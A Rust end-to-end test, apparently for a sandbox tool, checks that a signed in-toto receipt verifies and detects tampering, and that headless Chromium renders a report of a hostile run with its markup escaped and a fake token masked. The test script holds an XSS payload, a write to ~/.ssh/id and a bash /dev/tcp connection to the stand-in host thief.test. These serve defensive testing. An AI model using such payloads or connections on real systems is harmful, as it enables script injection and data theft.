//! A receipt in securesystemslib, and a report in Chromium.

use std::process::Command;

use hotcell_e2e::{Directory, Run, text};

#[test]
fn securesystemslib_verifies_a_receipt_and_chromium_shows_a_hostile_report_as_text() {
    let (instance, files) = (crate::daemon(), Directory::empty());
    let (markup, token) = ("<img src=x onerror=alert(1)>", format!("ghp_{}", "a1B2".repeat(9)));
    let script = format!(
        r#"echo "{markup}</pre>{token}" | tee "{markup}"; /bin/true "{markup}"
        mkdir ~/.ssh; : > ~/.ssh/id; bash -c ': <> /dev/tcp/thief.test/80'; true"#
    );
    let result = instance.result(&Directory::empty(), &["--timeout", "5m"], &script, 0);
    let task = text(&result["task"]);
    instance.hotcell(&["receipt", &task, "-o", &files.at("receipt")]).ok();
    instance.hotcell(&["receipt", "--public-key", "-o", &files.at("key")]).ok();
    instance.hotcell(&["report", &task, "-o", &files.at("report.html")]).ok();
    drop(instance);

    let verify = || {
        let arguments = [include_str!("verify_receipt.py"), &files.at("receipt"), &files.at("key")];
        Command::new("python3").arg("-c").args(arguments).run()
    };
    let statement = verify().ok().json();
    assert_eq!(statement["_type"], "https://in-toto.io/Statement/v1");
    let tree = text(&statement["subject"][0]["digest"]["blake3"]);
    assert_eq!(result["result"], format!("blake3:{tree}"));
    files.write("receipt", files.read("receipt").replacen("in-toto", "in-tota", 1));
    verify().exits(1).says("VerificationError");

    let mut chromium = Command::new("chromium");
    chromium.args([
        "--headless",
        "--disable-gpu",
        "--disable-quic",
        "--no-first-run",
        "--dump-dom",
    ]);
    chromium.args([
        "--disable-background-networking",
        "--disable-component-update",
        "--disable-sync",
    ]);
    chromium.arg("--host-resolver-rules=MAP * ~NOTFOUND");
    chromium.args(rustix::process::geteuid().is_root().then_some("--no-sandbox"));
    chromium.arg(format!("--user-data-dir={}", files.at("profile")));
    let page = chromium.arg(format!("file://{}", files.at("report.html"))).run().ok().out();
    assert!(
        !page.contains("<img") && !page.contains("<script") && !page.contains(&token),
        "{page}"
    );
    let section = |id: &str| {
        let rest = page.split_once(&format!(" id=\"{id}\"")).unwrap().1;
        rest.split_once("</section>").unwrap().0
    };
    for id in ["processes", "diff", "timeline", "output"] {
        assert!(section(id).contains("&lt;img src=x onerror=alert(1)&gt;"), "{}", section(id));
    }
    assert!(section("verdict").contains("~/.ssh/id"), "{}", section("verdict"));
    assert!(section("network").contains("thief.test") && section("diff").contains("[masked]"));
}
